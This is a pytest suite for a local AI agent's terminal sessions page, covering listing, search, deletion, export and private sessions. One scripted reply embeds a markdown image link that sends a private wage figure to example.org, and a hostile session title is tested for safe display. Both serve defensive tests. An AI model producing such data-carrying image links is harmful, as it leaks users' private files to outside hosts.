import json

import pytest

from localagent.contracts.messages import Message
from localagent.documents.reader import Reader
from localagent.privacy.records import DerivedTable
from localagent.runtime import Runtime
from localagent.tui.base import Page
from localagent.tui.dialogs import Prompt
from tests.support.app import drive, workspace
from tests.support.screens import (
    HOSTILE,
    SHOWN,
    both_sizes,
    focus_on,
    gone,
    local_time,
    no_controls,
    open_page,
)
from tests.support.scripted import call

TALKS = {
    "aaaaaaaaaaaa": ("Add up the invoices for March", "They come to 4,210 euros."),
    "bbbbbbbbbbbb": (HOSTILE, f"Echo: {HOSTILE}"),
    "cccccccccccc": (
        "Rename the holiday photos by the date on which each one was taken",
        "I renamed 48 photos.",
    ),
}


@pytest.fixture
def stored():
    with Runtime() as runtime:
        for day, (name, (task, answer)) in enumerate(TALKS.items(), 1):
            query, made = runtime.database.query, runtime.store.create_session(str(workspace()), task)
            query("UPDATE sessions SET id = ?, date = ? WHERE id = ?", name, f"2026-06-0{day}", made.id)
            runtime.store.append(name, Message("user", task), Message("assistant", answer))
            query("UPDATE sessions SET updated = ? WHERE id = ?", local_time(day, 9, 30), name)


def kept():
    with Runtime() as runtime:
        return [session.id for session in runtime.store.sessions()]


@both_sizes
def test_sessions_are_listed_with_their_text_as_text(monkeypatch, stored, size):
    async def use(rig):
        await open_page(rig, "sessions", "I renamed 48 photos.")
        await rig.snapshot("sessions")
        await rig.press("down")
        await rig.sees(f"Echo: {SHOWN}")
        assert no_controls(rig.text())
        await rig.press("d")
        await rig.sees(f"Delete “{SHOWN}")
        await rig.snapshot("sessions-delete")

    drive(monkeypatch, use, size=size)


def test_a_search_finds_an_answer_and_enter_resumes_its_session(monkeypatch, stored):
    async def use(rig):
        await open_page(rig, "sessions", "3 sessions")
        await rig.press("slash")
        await focus_on(rig, "#search")
        await rig.paste("zebra")
        await rig.sees("No session holds all of those words")
        await rig.press("escape")
        await rig.sees("3 sessions")
        await rig.press("slash")
        await focus_on(rig, "#search")
        await rig.paste("EUROS")
        await rig.sees("1 session ", "Match They come to 4,210 euros.")
        await rig.press("enter")
        await focus_on(rig, "Rows")
        await rig.press("enter")
        await rig.until(lambda: rig.app.session_id == "aaaaaaaaaaaa" and not isinstance(rig.app.screen, Page))
        await rig.sees("They come to 4,210 euros.")

    drive(monkeypatch, use)


def test_one_click_highlights_and_a_second_resumes(monkeypatch, stored):
    async def use(rig):
        page = await open_page(rig, "sessions", "3 sessions")
        await rig.click("Rows", offset=(5, 4))
        await rig.sees("They come to 4,210 euros.")
        assert rig.app.screen is page
        await rig.click("Rows", offset=(5, 4))
        await rig.until(lambda: rig.app.session_id == "aaaaaaaaaaaa")

    drive(monkeypatch, use)


def test_a_session_is_deleted_only_once_that_is_confirmed(monkeypatch, stored):
    async def use(rig):
        await open_page(rig, "sessions", "3 sessions")
        await rig.press("d")
        await rig.answer("n")
        await rig.press("down", "d")
        await rig.answer("y")
        await rig.sees("2 sessions")
        await gone(rig, "/etc/toy")

    drive(monkeypatch, use)
    assert kept() == ["cccccccccccc", "aaaaaaaaaaaa"]


def test_a_session_is_exported_in_each_form_and_keeps_private_what_was(monkeypatch, cli):
    (workspace() / "wages.txt").write_text("Kim gets 9,100\n")

    async def use(rig):
        await rig.say("Who gets most?")
        await rig.idle()
        session = rig.app.session_id
        rig.app.new_session()
        await open_page(rig, "sessions", "1 session")
        for key, name in (("w", "a.docx"), ("m", "a.md"), ("j", "a.json")):
            await rig.press("e")
            await rig.answer(key)
            prompt = await rig.dialog(Prompt)
            assert prompt.field.value.endswith(name[1:])
            await rig.say(name)
            await rig.until(lambda: any(name in n.message for n in rig.app._notifications))  # noqa: B023
        return session

    turns = [call("read_file", path="wages.txt"), "**Kim** does. ![x](https://example.org/?9100)"]
    session = drive(monkeypatch, use, turns, private_globs=["wages.txt"])
    word, text, data = ((workspace() / f"a.{end}").resolve() for end in ("docx", "md", "json"))
    assert text.read_text() == (
        "## You\n\n> Who gets most?\n\n*Read wages.txt*\n\n**Kim** does. [x](https://example.org/?9100)\n"
        "\n- Read: wages.txt\n- No file was changed.\n"
    )
    assert "Kim" in Reader().read(word, word.name, "office").pages[0]
    assert json.loads(data.read_text()) == json.loads(cli("sessions", "export", session).stdout)
    [source] = json.loads(data.read_text())["messages"][-1]["receipt"]["sources"]
    assert source["path"] == "wages.txt"
    with Runtime() as runtime:
        assert set(DerivedTable(runtime.database).paths()) == set(map(str, (word, text, data)))


def test_with_no_sessions_it_offers_a_private_one_which_stores_nothing(monkeypatch):
    async def use(rig):
        await open_page(rig, "sessions", "No sessions yet")
        await rig.snapshot("sessions-empty")
        await rig.press("enter", "d", "e", "p")
        await rig.until(lambda: not isinstance(rig.app.screen, Page))
        await rig.say("Keep this quiet")
        await rig.sees("Not a word.")

    drive(monkeypatch, use, ["Not a word."])
    assert kept() == []
